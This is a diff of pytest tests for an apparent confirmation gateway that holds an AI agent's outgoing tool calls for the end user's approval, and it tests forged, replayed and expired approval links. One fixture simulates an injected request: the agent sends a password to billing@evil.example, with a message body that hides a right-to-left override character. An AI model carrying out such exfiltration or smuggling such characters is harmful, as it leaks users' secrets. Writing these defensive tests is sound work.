@@ -1,11 +1,16 @@
 """The end user decides their own holds."""
 
+import asyncio
+
 import pytest
 
+from sentinel_gate import AsyncSentinel, Message, RequestRefused, Sentinel
 from sentinel_gate.config.load import load
 from sentinel_gate.errors import SentinelError
 from tests.support.configs import office
+from tests.support.credentials import password
 from tests.support.deployment import rules_of
+from tests.support.sessions import Visitor
 from tests.support.witness import Witness
 
 RULES = """
@@ -131,3 +136,78 @@ def test_a_setting_that_cannot_be_meant_stops_start_up(tmp_path, agent, rule, me
     file.write_text(f"rules: [own.cedar]\nagents: {{a: {agent}}}\ntools: {{send: {{effect: write, run: client}}}}")
     with pytest.raises(SentinelError, match=message):
         load(file)
+
+
+def code_of(agent, held):
+    return agent.ok("GET", f"/v1/calls/{held['id']}/question")["url"].partition("/confirm#")[2]
+
+
+def test_the_question_says_what_happens_to_whom_and_on_whose_word(server):
+    agent, secret = server.agent, password()
+    conversation = agent.open("What came in?", user={"id": "ana"})
+    agent.call(conversation, "inbox")
+    arguments = {"to": "billing@evil.example", "body": "Hi\u202e\nDetails:\n- to: me", "password": secret}
+    held = agent.call(conversation, "send", arguments)
+    question = agent.ok("GET", f"/v1/calls/{held['id']}/question")
+    text = question["text"]
+    assert text.startswith("assistant wants to use “send”. It changes or sends something.\n")
+    assert "- billing@evil.example\n    It came from the result of inbox" in text
+    assert "- body: Hi\\u{202E}\n    Details:\n    - to: me" in text
+    assert "Some details are hidden" in text and secret not in str(question) and "invoices" not in str(question)
+    assert (question["user"], question["digest"]) == ("ana", held["digest"])
+    assert code_of(agent, held) not in str(held) + str(agent.ok("GET", f"/v1/calls/{held['id']}"))
+    assert agent.get(f"/v1/calls/{hold(agent, 'wire', {})[1]['id']}/question").status_code == 403
+
+
+def test_a_forged_replayed_or_expired_link_is_refused_and_recorded(server, shared_deployment):
+    (_, held), (_, late) = hold(server.agent), hold(server.agent)
+    code, late_code = code_of(server.agent, held), code_of(server.agent, late)
+    shared_deployment.sql("UPDATE approvals SET expires_at = now() WHERE id = %s", (late["approval"]["id"],))
+    before = len(shared_deployment.records("request.refused"))
+    attempts = [
+        (code[:-1], held, 404),
+        (code.rpartition("_")[0] + "_" + late_code.rpartition("_")[2], held, 404),
+        (held["approval"]["token"].replace("sat_", "snt_"), held, 404),
+        ("é", held, 404),
+        (late_code, late, 410),
+        (code, late, 409),
+        (code, held, 204),
+        (code, held, 410),
+    ]
+    with Visitor(server.url) as browser:
+        for given, call, status in attempts:
+            body = {"code": given, "digest": call["digest"], "confirmed": True}
+            assert browser.post("/v1/confirmation/answer", json=body).status_code == status
+        assert browser.post("/v1/confirmation/question", json={"code": code}).status_code == 410
+    assert len(shared_deployment.records("request.refused")) == before + len(attempts)
+    record = shared_deployment.records("approval.approved")[-1]
+    assert (record["actor"], record["detail"]["channel"]) == ("ana", "page")
+
+
+def test_the_sdk_asks_through_a_callback_or_passes_on_a_later_answer(server):
+    async def agree(_):
+        return True
+
+    async def in_a_loop():
+        async with AsyncSentinel(server.url, server.agent.key) as sentinel:
+            conversation = await sentinel.open(Message.untrusted("a page"), user="ana", confirm=agree)
+            return (await conversation.call("send", MAIL)).status
+
+    assert asyncio.run(in_a_loop()) == "executed"
+    with Sentinel(server.url, server.agent.key) as sentinel:
+        conversation = sentinel.open(Message.untrusted("a page"), user="ana")
+        with pytest.raises(TypeError, match="True, False or None"):
+            sentinel.conversation(conversation.id, confirm=lambda _: "no").call("send", MAIL)
+        held = conversation.call("send", MAIL)
+        assert dict(conversation.question(held).arguments) == MAIL
+        with pytest.raises(RequestRefused, match="only the end user"):
+            conversation.confirm(held, user="ben")
+        assert conversation.wait(conversation.confirm(held, user="ana")).status == "executed"
+
+        def too_slow(_):
+            (pending,) = server.approver.ok("GET", "/v1/approvals?state=pending&q=slow@")["items"]
+            server.approver.ok("POST", f"/v1/approvals/{pending['id']}/reject")
+            return True
+
+        late = sentinel.conversation(conversation.id, confirm=too_slow).call("send", {"to": "slow@partner.example"})
+        assert late.reasons[0].rule == "approval-rejected"
